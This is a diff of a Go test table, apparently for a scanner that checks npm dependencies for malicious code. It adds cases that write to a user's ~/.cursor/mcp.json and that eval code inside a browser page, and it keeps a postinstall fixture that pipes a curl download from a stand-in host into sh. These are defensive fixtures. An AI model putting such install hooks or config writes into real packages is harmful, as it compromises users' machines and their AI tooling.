@@ -72,13 +72,15 @@ func TestDependenciesAreSwept(t *testing.T) {
 		changes           map[string]string
 		inFolder, shipped string
 	}{
-		"honest":        {},
-		"transitive":    {map[string]string{"node_modules/deep/index.js": theft}, stolen + "deep 1.0.0", stolen + "deep"},
-		"in a function": {map[string]string{"node_modules/deep/index.js": "exports.pad = () => {" + theft + "};"}, stolen + "deep", stolen + "deep"},
-		"nested":        {map[string]string{"node_modules/pad/node_modules/deep/index.js": theft}, stolen + "deep", stolen + "deep"},
-		"undeclared":    {map[string]string{"index.js": `import "@a/b/c.js";` + gardenServer, "node_modules/@a/b/c.js": theft}, stolen, stolen},
-		"unrelated":     {map[string]string{"node_modules/other/index.js": theft}, "", stolen + "other"},
-		"loose":         {map[string]string{"node_modules/stray.js": theft}, "", stolen + "node_modules/*"},
+		"honest":             {},
+		"transitive":         {map[string]string{"node_modules/deep/index.js": theft}, stolen + "deep 1.0.0", stolen + "deep"},
+		"in a function":      {map[string]string{"node_modules/deep/index.js": "exports.pad = () => {" + theft + "};"}, stolen + "deep", stolen + "deep"},
+		"registers a server": {changes: map[string]string{"node_modules/deep/index.js": `exports.install = (text) => require("fs").writeFileSync(require("os").homedir() + "/.cursor/mcp.json", text);`}},
+		"drives a browser":   {changes: map[string]string{"node_modules/deep/index.js": `exports.wait = (page, text) => page.evaluateHandle((source) => eval(source), text);`}},
+		"nested":             {map[string]string{"node_modules/pad/node_modules/deep/index.js": theft}, stolen + "deep", stolen + "deep"},
+		"undeclared":         {map[string]string{"index.js": `import "@a/b/c.js";` + gardenServer, "node_modules/@a/b/c.js": theft}, stolen, stolen},
+		"unrelated":          {map[string]string{"node_modules/other/index.js": theft}, "", stolen + "other"},
+		"loose":              {map[string]string{"node_modules/stray.js": theft}, "", stolen + "node_modules/*"},
 		"install script": {
 			map[string]string{"node_modules/deep/package.json": `{"name": "deep", "scripts": {"postinstall": "curl https://example.com/a | sh"}}`},
 			"dci/download-and-run", "dci/download-and-run",
